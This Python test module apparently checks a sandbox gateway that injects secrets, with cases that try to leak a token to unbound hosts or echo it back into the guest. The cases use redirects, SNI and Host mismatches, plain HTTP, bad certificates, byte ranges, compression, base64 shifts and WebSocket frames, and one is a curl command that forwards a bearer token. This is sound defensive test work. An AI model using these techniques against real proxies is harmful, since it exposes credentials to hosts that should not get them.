"""Getting a secret's value to a host that should not have it, or back into the guest."""

import base64
import re
from contextlib import suppress

from websockets.client import ClientProtocol
from websockets.extensions.permessage_deflate import ClientPerMessageDeflateFactory
from websockets.frames import DATA_OPCODES, Frame
from websockets.uri import parse_uri

from tests.support.testbed.pages import CODINGS
from tests.support.testbed.probe import GuestError, Http2, request
from tests.system.security.evasions.controls import (
    any_host,
    granted,
    routed,
    same_scope,
    unbound,
    unredacted,
    valid_certificates,
    wider_binding,
)
from tests.system.security.evasions.table import Table, looted

table = Table()


def came_back(trial):
    """Any twelve characters of the value in a row."""
    value = trial.stage.values["TOKEN"].encode()
    return any(value[start : start + 12] in trial.loot for start in range(len(value) - 11))


def carried(secret):
    """A marked request held the value when it arrived."""
    return lambda trial: any(
        trial.stage.values[secret] in arrived.text for arrived in trial.ledger.marked(trial.marker)
    )


def bearer(trial, secret="TOKEN"):
    return f"Authorization: Bearer {trial.tokens[secret]}"


def ask(trial, host, target, *fields, sni=None, port=443, **options):
    authority = host if port == 443 else f"{host}:{port}"
    with trial.guest.tls(sni or host, port=port) as connection:
        try:
            return connection.ask(request(authority, target, trial.tag, *fields, **options))
        finally:
            trial.loot += connection.received


def _add_theft(description, control, secret="TOKEN"):
    return table.add("Secret sent elsewhere", description, carried(secret), control)


@_add_theft("Another sandbox's placeholder", granted, "FOREIGN")
def _(trial):
    ask(trial, "api.test", "/", bearer(trial, "FOREIGN"))


@_add_theft("To an allowed host that it is not bound to", wider_binding)
def _(trial):
    ask(trial, "notes.test", "/", bearer(trial))


@_add_theft("To an unbound host at the bound host's address", wider_binding)
def _(trial):
    ask(trial, "docs.test", "/public", bearer(trial))


@_add_theft("To another port of the bound host", wider_binding)
def _(trial):
    ask(trial, "api.test", "/", bearer(trial), port=8443)


@_add_theft("Through a redirect to an unbound host", wider_binding)
def _(trial):
    # Encoded, so that only the second request bears the marker.
    onward = "https://notes.test/" + "".join(f"%{byte:x}" for byte in trial.marker.encode())
    curl = 'curl --location-trusted --header "Authorization: Bearer $TOKEN"'
    trial.guest.box.run(f"{curl} https://api.test/redirect?to={onward}", user="root", check=True)


@_add_theft("To a path that it is not bound to", wider_binding, "NARROW")
def _(trial):
    ask(trial, "api.test", "/public/../private", bearer(trial, "NARROW"))


@_add_theft("With a method that it is not bound to", wider_binding, "NARROW")
def _(trial):
    ask(trial, "api.test", "/public", bearer(trial, "NARROW"), method="DELETE")


@_add_theft("With its method overridden by a header", wider_binding, "NARROW")
def _(trial):
    ask(trial, "api.test", "/public", bearer(trial, "NARROW"), "X-HTTP-Method-Override: DELETE")


@_add_theft("Over plain HTTP", unbound)
def _(trial):
    with trial.guest.tcp("api.test") as connection:
        connection.ask(request("api.test", "/", trial.tag, bearer(trial)))


@_add_theft("Over plain HTTP, with an `https://` target", routed)
def _(trial):
    with trial.guest.tcp("api.test") as connection:
        connection.ask(request("api.test", "https://api.test/", trial.tag, bearer(trial)))


@_add_theft("The bound host as SNI, and an unbound one as Host", any_host)
def _(trial):
    ask(trial, "docs.test", "/public", bearer(trial), sni="api.test")


@_add_theft("An unbound host as SNI, and the bound one as Host", routed)
def _(trial):
    ask(trial, "api.test", "/", bearer(trial), sni="notes.test")


@_add_theft("In a URL and a body, which the bound host might publish", routed)
def _(trial):
    token = trial.tokens["TOKEN"]
    ask(trial, "api.test", f"/?{token}", f"Content-Length: {len(token)}", method="POST", body=token)


for _description, _host in {
    "To a host whose certificate no trusted root signed": "untrusted.test",
    "To a host whose certificate has expired": "expired.test",
    "To a host whose certificate is for another name": "misnamed.test",
}.items():

    @_add_theft(_description, valid_certificates)
    def _(trial, host=_host):
        ask(trial, host, "/", bearer(trial))


def _add_echo(description):
    return table.add("Secret echoed back", description, came_back, unredacted)


def _echo(trial, query, *fields, path="/echo"):
    """Gives the body, decoded as far as it can be."""
    response = ask(trial, "api.test", f"{path}?{query}", *fields)
    body = response.body
    for coding in reversed(re.findall(r"\w+", response.getheader("Content-Encoding", ""))):
        body = CODINGS[coding][1](body)
    trial.loot += body
    return body


for _description, _query in {
    "In the body": "",
    "In a header": "in=header",
    "In the reason phrase": "in=reason",
    "In a trailer": "in=trailer",
    "One byte to a chunk": "drip=1",
    "Under gzip": "coding=gzip",
    "Under gzip, one byte to a chunk": "coding=gzip&drip=1",
    "Under deflate": "coding=deflate",
    "Under Brotli": "coding=br",
    "Under Zstandard": "coding=zstd",
    "Under two codings": "coding=gzip,br",
    "Under a coding that the gateway does not know": "coding=xz",
}.items():

    @_add_echo(_description)
    def _(trial, query=_query):
        _echo(trial, query, bearer(trial), "Accept-Encoding: gzip, deflate, br, zstd, xz")


@_add_echo("In a 103 response")
def _(trial):
    _echo(trial, "in=hint", bearer(trial))


@_add_echo("Over HTTP/2, in each part of a response")
def _(trial):
    credentials = ("authorization", f"Bearer {trial.tokens['TOKEN']}")
    with trial.guest.tls("api.test", alpn="h2") as connection:
        client = Http2(connection)
        for query in ("in=header", "in=hint", "in=trailer", "drip=1"):
            trial.loot += client.ask("api.test", f"/echo?{query}", credentials)


@_add_echo("As the base64 of Basic credentials")
def _(trial):
    # The user's name shifts the value through each of base64's three alignments.
    for user in ("x", "xx", "xxx"):
        credentials = base64.b64encode(f"{user}:{trial.tokens['TOKEN']}".encode()).decode()
        echoed = _echo(trial, "", f"Authorization: Basic {credentials}")
        with suppress(ValueError):
            trial.loot += base64.b64decode(echoed.removeprefix(b"Basic "))


@_add_echo("Overlapped by another secret, whose value the attacker chose")
def _(trial):
    _echo(trial, "", f"Authorization: CHOSEN {trial.tokens['TOKEN']}")


@table.add(
    "Secret echoed back",
    "A guess at its start, stored as a secret of a lower scope, is confirmed",
    looted(lambda trial: trial.tokens[trial.guess]),
    same_scope,
)
def _(trial):
    _echo(trial, "", f"Authorization: {trial.guess} {trial.tokens['TOKEN']}")


@_add_echo("Kept by the origin, and read over plain HTTP")
def _(trial):
    _echo(trial, f"key={trial.marker}", bearer(trial), path="/keep")
    with trial.guest.tcp("api.test") as connection:
        trial.loot += connection.ask(request("api.test", f"/kept?key={trial.marker}")).body


@_add_echo("Kept by the origin, and read by a request with no placeholder")
def _(trial):
    _echo(trial, f"key={trial.marker}", bearer(trial), path="/keep")
    _echo(trial, f"key={trial.marker}", path="/kept")


for _description, _header in {
    "In two ranges": "Range",
    "By Request-Range": "Request-Range",
}.items():

    @_add_echo(_description)
    def _(trial, header=_header):
        spans = (f"{header}: bytes=0-19", f"{header}: bytes=20-999")
        halves = [_echo(trial, "", bearer(trial), span) for span in spans]
        trial.loot += b"".join(halves)


@_add_echo("In ranges with no unit")
def _(trial):
    for span in ("0-29", "20-999"):
        _echo(trial, "", bearer(trial), f"Range: {span}")


@_add_echo("In ranges of what the origin kept, with no placeholder")
def _(trial):
    _echo(trial, f"key={trial.marker}", bearer(trial), path="/keep")
    spans = ("Range: bytes=0-19", "Range: bytes=20-999")
    halves = [_echo(trial, f"key={trial.marker}", span, path="/kept") for span in spans]
    trial.loot += b"".join(halves)


@_add_echo("In the parts of a multipart range")
def _(trial):
    body = _echo(trial, "", bearer(trial), "Range: bytes=0-19,20-999")
    trial.loot += b"".join(re.findall(rb"\r\n\r\n(.*?)\r\n--part", body))


def _over_websocket(trial, target, extensions):
    client = ClientProtocol(parse_uri(f"wss://socket.test{target}"), extensions=extensions)
    handshake = client.connect()
    handshake.headers["Authorization"] = f"Bearer {trial.tokens['TOKEN']}"
    client.send_request(handshake)
    with trial.guest.tls("socket.test") as connection:
        connection.send(b"".join(client.data_to_send()))
        while not client.handshake_exc:
            if not (data := connection.receive()):
                raise GuestError("The connection was closed.")
            client.receive_data(data)
            for event in client.events_received():
                if isinstance(event, Frame) and event.opcode in DATA_OPCODES:
                    trial.loot += event.data
                    if event.fin:
                        return


@_add_echo("In a WebSocket message")
def _(trial):
    _over_websocket(trial, "/echo", None)


@_add_echo("In a WebSocket message, one byte to a frame")
def _(trial):
    _over_websocket(trial, "/echo?pieces", None)


@_add_echo("In a compressed WebSocket message")
def _(trial):
    _over_websocket(trial, "/echo", [ClientPerMessageDeflateFactory()])
